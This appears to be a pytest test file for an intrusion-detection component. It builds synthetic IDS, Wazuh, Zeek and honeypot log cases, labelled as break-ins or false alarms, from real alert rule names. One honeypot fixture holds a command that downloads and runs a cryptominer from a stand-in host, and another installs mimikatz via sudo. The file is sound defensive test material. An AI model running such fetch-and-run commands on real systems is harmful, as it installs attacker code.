"""Break-ins and false alarms in the words of real rule sets, from log line to victim. The cases are model-labelled."""

import pytest
from intrusion.made_logs import (
    ADMIN,
    ANSWER,
    BAD,
    BAD_DOMAIN,
    CONTROL,
    IN,
    LISTED,
    LOOKUP,
    MISC,
    OUT,
    POLICY,
    REPLY,
    UNWANTED,
    WEB,
    accepted,
    cowrie,
    failures,
    ids,
    sudo,
    syslog,
    useradd,
    wazuh,
    wazuh_failures,
    wazuh_login,
    windows_logon,
    write_cases,
    zeek,
)

from sitcast.app.io.logs import open_logs
from sitcast.intrusion.finder import IntrusionFinder

DAY = 24 * 60
LOG4J = "ET EXPLOIT Apache log4j RCE Attempt (http ldap) (CVE-2021-44228)"
PROGRAM = "ET POLICY PE EXE or DLL Windows file download HTTP"
NEW_USER = 5902, 8, "New user added to the system.", "syslog adduser", "Persistence"
SUDO = 5402, 3, "Successful sudo to ROOT executed.", "syslog sudo", "Privilege Escalation", "Defense Evasion"
CHANGED_FILE = 550, 7, "Integrity checksum changed.", "ossec syscheck syscheck_entry_modified syscheck_file", "Impact"
NEW_FILE = 554, 5, "File added to the system.", "ossec syscheck syscheck_entry_added syscheck_file"
PAM_FAILURE = 5503, 5, "PAM: User login failed.", "pam sshd authentication_failed"
WEB_ATTACK = 31106, 6, "A web attack returned code 200 (success).", "web accesslog attack", "Initial Access"
ROOTCHECK = 510, 7, "Host-based anomaly detection event (rootcheck).", "ossec rootcheck"

BREAK_INS = {
    "a stealer over TLS": [
        ids(1, LOOKUP, "ET MALWARE Win32/Lumma Stealer Related CnC Domain in DNS Lookup (a .su)", BAD_DOMAIN),
        ids(1.1, OUT, "ET MALWARE Observed Win32/Lumma Stealer Related Domain (a .su) in TLS SNI", BAD_DOMAIN),
    ],
    "a stealer's mail": [ids(1, "ME:50000 -> FAR:587", "ET MALWARE AgentTesla Exfil Via SMTP")],
    "a control server's certificate": [
        ids(1, ANSWER, "ET MALWARE Observed Malicious SSL Cert (AsyncRAT Server)", BAD_DOMAIN)
    ],
    "a listed certificate": [
        ids(1, ANSWER, "ET TROJAN ABUSE.CH SSL Blacklist Malicious SSL certificate detected (Dridex)")
    ],
    "a family's name alone": [ids(1, OUT, "ETPRO TROJAN Ursnif Variant Retrieving Payload (x32)")],
    "a bot's user agent": [ids(1, OUT, "ET TROJAN LokiBot User-Agent (Charon/Inferno)")],
    "a framework's answer": [
        ids(1, ANSWER, "ET MALWARE [ANY.RUN] RedLine Stealer/MetaStealer Family Related (MC-NMF Authorization)")
    ],
    "a call that Talos calls an attempt": [
        ids(1, OUT, "MALWARE-CNC Win.Trojan.Zeus variant outbound connection attempt")
    ],
    "a user agent that Talos lists": [
        ids(1, OUT, "MALWARE-CNC User-Agent known malicious user-agent string - Win.Trojan.Upatre")
    ],
    "a remote control tool after a fake update": [
        ids(1, LOOKUP, "ET EXPLOIT_KIT ZPHP Domain in DNS Lookup (a .com)", "Exploit Kit Activity Detected"),
        ids(
            1, "ME:50000 -> AWAY:443", "ET EXPLOIT_KIT ZPHP Domain in TLS SNI (a .com)", "Exploit Kit Activity Detected"
        ),
        ids(2, "ME:50001 -> THIRD:80", "ET POLICY NetSupport GeoLocation Lookup Request", POLICY),
        ids(2, OUT, "ET INFO HTTP traffic on port 443 (POST)", BAD),
        ids(2, OUT, "ET REMOTE_ACCESS NetSupport Remote Admin Checkin", MISC),
    ],
    "an exploit kit's payload": [
        ids(1, ANSWER, "ET CURRENT_EVENTS RIG EK Landing Sep 12 2016 T2"),
        ids(1.5, "FAR:80 -> ME:50001", "ET CURRENT_EVENTS SunDown EK Payload Download (XOR encoded EXE)"),
    ],
    "a macro's download": [
        ids(1, OUT, "ET INFO Executable Download from dotted-quad Host", BAD),
        ids(1, ANSWER, PROGRAM, POLICY),
        ids(4, "ME:50001 -> AWAY:443", "ET JA3 Hash - [Abuse.ch] Possible Dridex", "Unknown Traffic"),
        ids(5, "ME:50002 -> THIRD:443", "ET CNC Feodo Tracker Reported CnC Server group 7"),
    ],
    "a beacon that the rule doubts, again and again": [
        ids(n, f"ME:{50000 + n} -> FAR:80", "ET MALWARE Possible PowerShell Empire Activity Outbound")
        for n in range(40)
    ],
    "a staged shell": [
        ids(
            1, "FAR:4444 -> ME:50000", "ET MALWARE Possible Metasploit Payload Common Construct Bind_API (from server)"
        ),
        ids(0.9, "FAR:50000 -> ME:445", "ET EXPLOIT Possible ETERNALBLUE Probe MS17-010 (MSF style)"),
    ],
    "an implant's answer": [
        ids(1, "ME:445 -> PAL:50000", "ET EXPLOIT Possible DOUBLEPULSAR Beacon Response"),
        ids(0.9, "PAL:50000 -> ME:445", "ET EXPLOIT ETERNALBLUE Exploit M2 MS17-010", ADMIN),
    ],
    "a command prompt": [
        ids(
            1,
            "ME:50000 -> FAR:4444",
            "INDICATOR-COMPROMISE Microsoft cmd.exe banner",
            "Successful Administrator Privilege Gain",
        )
    ],
    "a password file in a reply": [
        ids(1, IN, "ET WEB_SERVER /etc/passwd Detected in URI", WEB),
        ids(1, REPLY, "ET ATTACK_RESPONSE Possible /etc/passwd via HTTP (linux style)", "Information Leak"),
    ],
    "a web shell's page": [
        ids(1, REPLY, "ET WEB_SERVER WSO 2.6 Webshell Accessed on Internal Compromised Server", WEB)
    ],
    "a lookup that Log4j was told to make": [
        ids(1, IN, LOG4J, ADMIN),
        ids(1.1, "AWAY:1389 -> ME:50000", "ET POLICY Anonymous LDAPv3 Bind Request Outbound", POLICY),
        ids(1.2, "AWAY:80 -> ME:50001", "ET INFO JAVA - Java Class Download By Vulnerable Client", BAD),
    ],
    "a miner's login": [
        ids(
            1,
            "ME:50000 -> FAR:3333",
            "ET COINMINER W32/BitCoinMiner.MultiThreat Subscribe/Authorize Stratum Protocol Message",
            "Crypto Currency Mining Activity Detected",
        )
    ],
    "a miner in Talos's words": [
        ids(1, "ME:50000 -> FAR:3333", "PUA-OTHER XMRig cryptocurrency mining pool connection attempt", POLICY)
    ],
    "a ransom note on a share": [ids(1, "ME:50000 -> PAL:445", "ET MALWARE Ransomware Ransom Note Written over SMB")],
    "a rootkit": [
        wazuh(1, 521, 11, "Possible kernel level rootkit", "ossec rootcheck", "Defense Evasion"),
        wazuh(0, *NEW_USER, dstuser="eve"),
        wazuh(0.5, *CHANGED_FILE),
    ],
    "a new file after a web attack": [
        wazuh(1, *WEB_ATTACK, srcip="FAR"),
        wazuh(1.2, *NEW_FILE),
        wazuh(
            3,
            100501,
            15,
            "[File modification]: Web shell content added in /var/www/a.php",
            "linux webshell",
            "Persistence",
        ),
    ],
    "a credential dump": [
        wazuh(
            1,
            92900,
            12,
            "Lsass process was accessed by C:\\a.exe with read permissions, possible credential dump",
            "sysmon sysmon_eid10_detections windows",
            "Credential Access",
        ),
        wazuh(
            4, 63103, 5, "The audit log was cleared", "windows windows_logs log_clearing_auditlog", "Defense Evasion"
        ),
    ],
    "guessing over RDP, then a new administrator": [
        *(windows_logon(n / 10, failed=True) for n in range(30)),
        windows_logon(4),
        wazuh(
            6,
            60154,
            12,
            "Administrators Group Changed",
            "windows windows_security group_changed win_group_changed",
            "Defense Evasion",
        ),
    ],
    "a password guessed under Wazuh": [*wazuh_failures(30), wazuh_login(4)],
    "a known source's flood under Wazuh": [
        wazuh_login(-60, "PAL"),
        *wazuh_failures(60, source="PAL"),
        wazuh_login(7, "PAL"),
    ],
    "a neighbour's guessing under Wazuh": [*wazuh_failures(6, step=0.03, source="PAL"), wazuh_login(0.2, "PAL")],
    "strangers under Wazuh": [wazuh_login(600 * n, f"6{n}.0.0.1") for n in range(5)],
    "a password guessed under Zeek": [
        zeek(1, "SSH::Password_Guessing", "FAR", "ME", 22),
        zeek(9, "SSH::Login_By_Password_Guesser", "FAR", "ME", 22),
    ],
    "known malware, then a listed address": [
        zeek(1, "TeamCymruMalwareHashRegistry::Match"),
        zeek(5, "Intel::Notice", target="AWAY"),
    ],
    "a password guessed": [*failures(40, user="root"), accepted(5, user="root")],
    "a password guessed slowly": [*failures(25, step=30), accepted(760), sudo(762)],
    "a password guessed by one address and used by another": [
        *failures(60),
        accepted(7, "AWAY"),
        sudo(8),
        useradd(9, uid=0),
    ],
}

INNOCENT = {
    "exploits from the internet": [
        ids(1, IN, LOG4J, ADMIN),
        ids(2, IN, "ET WEB_SERVER ThinkPHP RCE Exploitation Attempt", ADMIN),
        ids(3, IN, "ET SCAN Mirai Variant User-Agent (Inbound)", ADMIN),
        ids(4, IN, "ET WEB_SERVER WebShell Generic - wget http - POST", BAD),
        ids(5, IN, "ET HUNTING Suspicious Chmod Usage in URI (Inbound)", ADMIN),
        ids(6, REPLY, "GPL WEB_SERVER 403 Forbidden", BAD),
    ],
    "blocked exploits": [
        ids(1, IN, "SERVER-WEBAPP Apache Struts remote code execution attempt", ADMIN, blocked=True),
        ids(2, ANSWER, "MALWARE-OTHER Win.Ransomware.Agent download attempt", blocked=True),
    ],
    "probes for backdoors": [
        ids(1, IN, "MALWARE-CNC Win.Trojan.Gh0st variant inbound connection"),
        ids(2, "FAR:50000 -> ME:16464", "MALWARE-CNC Win.Trojan.ZeroAccess inbound connection"),
        ids(3, IN, "ET MALWARE Backdoor family PCRat/Gh0st CnC traffic (OUTBOUND) 102", CONTROL),
        ids(4, IN, "MALWARE-BACKDOOR JSP webshell backdoor detected"),
        ids(5, "FAR:53 -> ME:53413", "ET EXPLOIT Possible Netcore Router Backdoor Usage", ADMIN),
    ],
    "a probe from a low port": [ids(1, "FAR:80 -> ME:445", "ET MALWARE Win32/Gh0st CnC Checkin", CONTROL)],
    "listed addresses that knock": [
        ids(1, IN, "ET COMPROMISED Known Compromised or Hostile Host Traffic group 5", LISTED),
        ids(2, "AWAY:50000 -> ME:22", "ET DROP Dshield Block Listed Source group 1", LISTED),
        ids(3, "THIRD:50000 -> ME:22", "ET TOR Known Tor Exit Node Traffic group 9", LISTED),
        ids(4, "ME:22 -> AWAY:50000", "ET CNC Shadowserver Reported CnC Server IP group 3"),
        ids(5, "ME:80 -> THIRD:50000", "ET CNC Feodo Tracker Reported CnC Server group 2"),
    ],
    "a vulnerability scanner": [
        ids(1, "PAL:50000 -> ME:80", "ET SCAN Nessus User Agent", BAD),
        ids(2, "PAL:50001 -> ME:80", LOG4J, ADMIN),
        ids(3, "PAL:50002 -> ME:80", "ET MALWARE China Chopper Command Struct"),
        ids(4, "PAL:50003 -> ME:445", "MALWARE-CNC Win.Trojan.Doublepulsar variant ping command"),
        ids(
            5,
            "ME:80 -> PAL:50003",
            "ET ATTACK_RESPONSE MySQL error in HTTP response, possible SQL injection point",
            WEB,
        ),
    ],
    "a desktop's day": [
        ids(1, OUT, "ET POLICY External IP Lookup ip-api.com", "Device Retrieving External IP Address Detected"),
        ids(2, ANSWER, PROGRAM, POLICY),
        ids(3, ANSWER, "ET INFO Packed Executable Download", MISC),
        ids(4, LOOKUP, "ET DNS Query to a *.top domain - Likely Hostile", BAD),
        ids(5, LOOKUP, "ET DNS Query for .su TLD (Soviet Union) Often Malware Related", BAD),
        ids(6, OUT, "ET INFO Observed Discord Domain (discord .com in TLS SNI)", MISC),
        ids(7, "ME:50000 -> AWAY:443", "ET JA3 Hash - Possible Malware - Various Eitest", "Unknown Traffic"),
        ids(8, OUT, "ET HUNTING Telegram API Domain in DNS Lookup", MISC),
    ],
    "a developer's day": [
        ids(1, OUT, "ET HUNTING curl User-Agent to Dotted Quad", BAD),
        ids(2, ANSWER, "ET POLICY Executable and linking format (ELF) file download Over HTTP", POLICY),
        ids(3, OUT, "ET USER_AGENTS Go HTTP Client User-Agent", MISC),
        ids(4, "ME:50000 -> AWAY:22", "ET SCAN Potential SSH Scan OUTBOUND", BAD),
        ids(5, "ME:50000 -> THIRD:6667", "ET CHAT IRC NICK command", MISC),
        ids(6, "ME:50000 -> THIRD:6667", "ET CHAT IRC JOIN command", MISC),
        ids(7, LOOKUP, "ET INFO DNS Query to a *.ngrok domain (ngrok.io)", POLICY),
    ],
    "an update that looks like shellcode": [
        ids(1, ANSWER, "ET SHELLCODE Possible Call with No Offset TCP Shellcode", "Executable code was detected"),
        ids(1.1, ANSWER, "INDICATOR-SHELLCODE x86 inc ebx NOOP", "Executable code was detected"),
        ids(2, ANSWER, PROGRAM, POLICY),
        ids(2.1, ANSWER, "ET INFO EXE IsDebuggerPresent (Used in Malware Anti-Debugging)", MISC),
    ],
    "a server's update between exploit attempts": [
        *(
            ids(
                n * 60 + 1,
                f"50.{n}.0.1:50000 -> ME:80",
                "ET EXPLOIT D-Link Devices Home Network Administration Protocol Command Execution",
                ADMIN,
            )
            for n in range(12)
        ),
        ids(664, "AWAY:80 -> ME:50000", PROGRAM, POLICY),
    ],
    "adware": [
        ids(1, OUT, "ET ADWARE_PUP Win32/InstallCore Initial Install Activity 1", UNWANTED),
        ids(2, OUT, "ET MALWARE Win32/OpenCandy Adware Checkin"),
        ids(3, OUT, "PUA-ADWARE Win.Adware.Conduit variant outbound connection"),
    ],
    "adware in the old rule set": [
        ids(1, OUT, "ET MALWARE Fun Web Products Spyware User-Agent (FunWebProducts)"),
        ids(2, OUT, "ET MALWARE Ask.com Toolbar Activity"),
    ],
    "an odd user agent": [
        ids(1, OUT, "ET MALWARE Suspicious User-Agent (1 space)"),
        ids(2, OUT, "ET USER_AGENTS Suspicious User-Agent (Mozilla/4.0 (compatible))"),
    ],
    "a resolver": [
        ids(1, "ME:50000 -> FAR:53", "ET MALWARE SocGholish Domain in DNS Lookup (a .com)"),
        ids(2, "ME:50000 -> AWAY:53", "INDICATOR-COMPROMISE Suspicious .pw dns query", MISC),
        ids(3, "FAR:53 -> ME:50000", "ET MALWARE DNS Reply Sinkhole - Anubis - 195.22.26.192/26"),
        ids(4, "FAR:53 -> ME:50000", "ET MALWARE Possible Zeus GameOver/FluBot Related DGA NXDOMAIN Responses"),
        ids(5, "ME:50000 -> FAR:53", "BLACKLIST DNS request for known malware domain a.com - Win.Trojan.Zbot"),
    ],
    "a visit to a hacked site": [
        ids(1, ANSWER, "ET WEB_CLIENT Obfuscated Javascript // ptth", BAD),
        ids(1, ANSWER, "ET MALWARE Balada Injector Script Inbound (JS)"),
        ids(2, OUT, "ET PHISHING Possible Phishing Landing Page", "Possible Social Engineering Attempted"),
        ids(3, ANSWER, "ET COINMINER CoinHive In-Browser Miner Detected", "Crypto Currency Mining Activity Detected"),
    ],
    "a virus in the mail": [
        ids(1, "FAR:50000 -> ME:25", "MALWARE-OTHER Win.Trojan.Emotet malicious attachment detected"),
        ids(1.1, "ME:50000 -> PAL:25", "MALWARE-OTHER Win.Trojan.Emotet malicious attachment detected"),
        wazuh(2, 52502, 8, "ClamAV: Virus detected", "clamd freshclam virus"),
    ],
    "a page about exploits": [ids(1, ANSWER, "GPL ATTACK_RESPONSE id check returned root", BAD)],
    "a Windows administrator": [
        ids(1, "PAL:50000 -> ME:445", "ET POLICY SMB2 NT Create AndX Request For an Executable File", BAD),
        ids(1.1, "PAL:50000 -> ME:445", "ET POLICY PsExec service created", "A suspicious filename was detected"),
        ids(2, "PAL:50001 -> ME:5985", "ET POLICY WinRM wsman Access - Possible Lateral Movement", BAD),
        ids(3, "ME:50000 -> FAR:443", "ET POLICY TeamViewer Dyngate User-Agent", POLICY),
    ],
    "rootcheck on a clean system": [
        wazuh(1, *ROOTCHECK, log="Trojaned version of file '/bin/diff' detected."),
        wazuh(2, *CHANGED_FILE),
        wazuh(3, 533, 7, "Listened ports status (netstat) changed (new port opened or closed).", "ossec"),
        wazuh(4, 23506, 13, "CVE-2024-3094 affects xz-utils (backdoor)", "vulnerability-detector"),
        wazuh(5, 19007, 7, "CIS Benchmark: Ensure rootkit and malware scans are run.", "sca"),
    ],
    "an administrator under Wazuh": [
        *wazuh_failures(3),
        wazuh_login(1),
        wazuh(2, *SUDO, srcuser="ann", dstuser="root"),
        wazuh(3, *NEW_USER, dstuser="bob"),
        wazuh(4, 2902, 7, "New dpkg (Debian Package) installed.", "syslog dpkg config_changed"),
        wazuh(5, *CHANGED_FILE),
    ],
    "typos that Wazuh reports twice": [
        *wazuh_failures(6, step=0.3),
        *(wazuh(n * 0.3, *PAM_FAILURE, srcip="FAR", dstuser="ann") for n in range(6)),
        wazuh_login(3),
    ],
    "a key under Wazuh, from an address that others share": [*wazuh_failures(30), wazuh_login(4, method="publickey")],
    "a stale Windows password": [*(windows_logon(n, "PAL", failed=True) for n in range(30)), windows_logon(31, "PAL")],
    "a scanner's worm and shell checks": [
        ids(1, "PAL:50000 -> ME:8080", "ET WORM TheMoon.linksys.router 1"),
        ids(2, "PAL:50001 -> ME:80", "INDICATOR-COMPROMISE c99shell.php command request - cmd", POLICY),
        ids(3, "PAL:50002 -> ME:80", "ET EXPLOIT Bash Reverse Shell in HTTP Header", ADMIN),
    ],
    "news about ransomware": [ids(1, OUT, "ET INFO Observed Ransomware Leak Site Domain in TLS SNI", MISC)],
    "an installer with a short name": [
        ids(1, OUT, "ET MALWARE Terse alphanumeric executable downloader high likelihood of being hostile", BAD)
    ],
    "a request for a tool by name": [wazuh(1, 100201, 12, "Not found: GET /mimikatz", "web accesslog", srcip="FAR")],
    "Windows updates under Sysmon": [
        wazuh(
            1,
            92213,
            15,
            "Executable file dropped in folder commonly used by malware",
            "sysmon sysmon_eid11_detections windows",
            "Command and Control",
        ),
        wazuh(
            2,
            92057,
            12,
            "Powershell.exe spawned a powershell process which executed a base64 encoded command",
            "sysmon sysmon_eid1_detections windows",
            "Execution",
        ),
        wazuh(
            3, 61138, 5, "New Windows Service Created", "windows windows_system", "Persistence", "Privilege Escalation"
        ),
    ],
    "a remote logon that Wazuh doubts": [
        wazuh(
            1,
            92657,
            6,
            "Successful Remote Logon Detected - User:\\ann - NTLM authentication, "
            "possible pass-the-hash attack - Possible RDP connection.",
            "win_evt_channel windows authentication_success",
            "Defense Evasion",
            "Lateral Movement",
            win={"eventdata": {"ipAddress": "PAL", "targetUserName": "ann"}},
        ),
        wazuh(
            3,
            60109,
            8,
            "User account enabled or created",
            "windows windows_security adduser account_changed",
            "Persistence",
        ),
    ],
    "web attacks answered with 200": [
        wazuh(1, *WEB_ATTACK, srcip="FAR"),
        wazuh(
            2,
            31168,
            15,
            "Shellshock attack detected",
            "web accesslog attack",
            "Privilege Escalation",
            "Initial Access",
            srcip="AWAY",
        ),
        wazuh(3, 31514, 6, "Simple shell.php command execution.", "web appsec attack", "Execution", srcip="FAR"),
    ],
    "a client's words in a rule's text": [
        wazuh(
            1,
            100200,
            5,
            "Login failed for user trojan CnC beacon root shell",
            "local authentication_failed",
            srcip="FAR",
        ),
        wazuh(2, 100201, 6, "Not found: GET /mimikatz/ransomware/webshell.php", "web accesslog", srcip="FAR"),
        *failures(3, user="invalid user meterpreter root shell"),
    ],
    "typos, travel and a new colleague": [
        accepted(1, "AWAY"),
        *failures(4, step=0.3, start=DAY),
        accepted(DAY + 2),
        sudo(DAY + 3, "/usr/bin/apt install rkhunter mimikatz"),
        useradd(DAY + 4),
        syslog(DAY + 5, "usermod[8]", "add 'eve' to group 'sudo'"),
        accepted(2 * DAY, "THIRD"),
    ],
    "a forgotten password": [*failures(6, step=0.4), accepted(4), sudo(5)],
    "a key login during someone else's guessing": [
        *failures(60, user="root"),
        accepted(3, "AWAY", "publickey", "root"),
        useradd(5),
    ],
    "a script with an old password": [
        accepted(1, "PAL"),
        *failures(30, step=5, source="PAL", start=60),
        accepted(215, "PAL"),
    ],
    "a new server's first boot": [
        useradd(1, "ubuntu"),
        syslog(1, "passwd[5]", "password changed for ubuntu"),
        sudo(2, user="root"),
        syslog(3, "su[9]", "Successful su for postgres by root"),
        accepted(9, method="publickey", user="ubuntu"),
    ],
    "a decoy": [
        *(cowrie(n / 10, "login.failed", username="root", password=str(n)) for n in range(15)),
        cowrie(2, "login.success", username="root", password="x"),
        cowrie(3, "command.input", input="wget http://a/xmrig; ./xmrig # trojan root shell"),
        cowrie(4, "session.file_download", url="http://a/xmrig", shasum="ab"),
    ],
    "Zeek on a quiet network": [
        zeek(1, "SSL::Invalid_Server_Cert", port=443),
        zeek(2, "Scan::Port_Scan", "FAR", "ME"),
        zeek(3, "HTTP::SQL_Injection_Victim", "FAR", "ME"),
        zeek(4, "Intel::Notice", "AWAY", "ME"),
        zeek(5, "Heartbleed::SSL_Heartbeat_Attack", "FAR", "ME", 443),
        zeek(6, "SSH::Interesting_Hostname_Login", "THIRD", "ME", 22),
    ],
}
# Clean hosts set off these rules in the same way.
MISSED = {"a beacon that the rule doubts, again and again", "a rootkit"}


@pytest.fixture(scope="module")
def victims(tmp_path_factory):
    folder = tmp_path_factory.mktemp("cases")
    hosts = write_cases(folder, BREAK_INS | INNOCENT)
    (site,) = open_logs(folder).assessments()
    return [hosts[intrusion.host] for intrusion in IntrusionFinder().find(site)]


@pytest.mark.parametrize("case", BREAK_INS | INNOCENT)
def test_only_the_victim_of_a_break_in_is_named(victims, case, request):
    if case in MISSED:
        request.applymarker(pytest.mark.xfail(reason="one doubtful rule is too little", strict=True))
    assert [role for name, role in victims if name == case] == ["ME"] * (case in BREAK_INS)
